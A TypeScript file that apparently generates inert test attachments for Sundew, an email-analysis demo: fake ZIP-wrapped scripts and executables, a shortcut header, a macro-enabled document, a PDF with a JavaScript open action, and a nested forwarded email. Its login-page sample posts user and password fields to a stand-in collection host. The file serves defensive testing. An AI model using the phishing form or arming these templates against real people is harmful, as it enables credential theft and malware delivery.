// Attachments with the outward form of what they stand for. None holds code: each is a header, a comment or a name.
import { crc32 } from "node:zlib";
import type { File } from "./story.ts";

const NOTE = "A harmless sample from Sundew's demo.";

function littleEndian(...fields: readonly (readonly [bytes: number, value: number])[]): Buffer {
  return Buffer.concat(
    fields.map(([bytes, value]) => {
      const field = Buffer.alloc(bytes);
      field.writeUIntLE(value, 0, bytes);
      return field;
    }),
  );
}

/** Stored entries, after PKWARE's APPNOTE §4.3. */
function zip(entries: Readonly<Record<string, Buffer | string>>): Buffer {
  const locals: Buffer[] = [];
  const directory: Buffer[] = [];
  for (const [path, data] of Object.entries(entries)) {
    const [name, content] = [Buffer.from(path), Buffer.from(data)];
    const sizes = [
      [4, crc32(content)],
      [4, content.length],
      [4, content.length],
      [2, name.length],
    ] as const;
    const shared = littleEndian([2, 10], [6, 0], [2, 33], ...sizes, [2, 0]);
    const place = littleEndian([6, 0], [4, 0], [4, Buffer.concat(locals).length]);
    directory.push(littleEndian([4, 0x02014b50], [2, 20]), shared, place, name);
    locals.push(littleEndian([4, 0x04034b50]), shared, name, content);
  }
  const [body, index] = [Buffer.concat(locals), Buffer.concat(directory)];
  const count = [2, Object.keys(entries).length] as const;
  const end = littleEndian([4, 0x06054b50], [4, 0], count, count, [4, index.length], [4, body.length], [2, 0]);
  return Buffer.concat([body, index, end]);
}

const pdf = (catalogue: string, id: string) =>
  `%PDF-1.4\n% ${NOTE} ${id}\n1 0 obj\n<</Type/Catalog/Pages 2 0 R${catalogue}>>\nendobj\n2 0 obj\n<</Type/Pages/Kids[3 0 R]/Count 1>>\nendobj\n3 0 obj\n<</Type/Page/Parent 2 0 R/MediaBox[0 0 595 842]>>\nendobj\ntrailer\n<</Root 1 0 R>>\n%%EOF\n`;

/** A sender has a few builds of its file, so that the same hashes come back. */
function file(name: string, type: string, make: (build: string) => Buffer | string): File {
  return { name, type, content: (random) => Buffer.from(make(`Build ${random.between(1, 3)}.`)) };
}

const forwarded = (depth: number): string =>
  `From: reception@larkmoor.example\r\nSubject: ${"Fwd: ".repeat(depth)}Parking\r\nContent-Type: ${
    depth === 0
      ? "text/plain\r\n\r\nThe car park is closed on Friday.\r\n"
      : `message/rfc822\r\n\r\n${forwarded(depth - 1)}`
  }`;

export const files = {
  zippedScript: (name: string, inner: string) =>
    file(name, "application/zip", (build) => zip({ [inner]: `// ${NOTE} ${build}\r\n` })),
  zippedProgram: (name: string, inner: string) =>
    file(name, "application/zip", (build) =>
      zip({ [inner]: `MZ${"\0".repeat(58)}@\0\0\0PE\0\0${"\0".repeat(60)}${NOTE} ${build}` }),
    ),
  shortcut: (name: string) =>
    file(name, "application/octet-stream", (build) =>
      Buffer.concat([
        Buffer.from("4c0000000114020000000000c000000000000046", "hex"),
        Buffer.alloc(60),
        Buffer.from(`${NOTE} ${build}`),
      ]),
    ),
  macroDocument: (name: string) =>
    file(name, "application/vnd.ms-word.document.macroEnabled.12", (build) =>
      zip({
        "[Content_Types].xml":
          '<Types><Default Extension="bin" ContentType="application/vnd.ms-office.vbaProject"/></Types>',
        "word/document.xml": `<w:document><w:t>${NOTE}</w:t></w:document>`,
        "word/vbaProject.bin": `${NOTE} ${build}`,
      }),
    ),
  scriptedPdf: (name: string) =>
    file(name, "application/pdf", (build) => pdf(`/OpenAction<</S/JavaScript/JS(// ${NOTE})>>`, build)),
  loginPage: (name: string) =>
    file(
      name,
      "text/html",
      (build) =>
        `<!DOCTYPE html><html><!-- ${NOTE} ${build} --><body><form method="post" action="https://collect.remit-view.example/p"><input name="user"><input type="password" name="pass"></form></body></html>`,
    ),
  plainPdf: (name: string) => file(name, "application/pdf", (build) => pdf("", build)),
  /** Nested deeper than Sundew reads, which leaves the analysis partial. */
  deepForward: (name: string) => file(name, "message/rfc822", () => forwarded(7)),
};
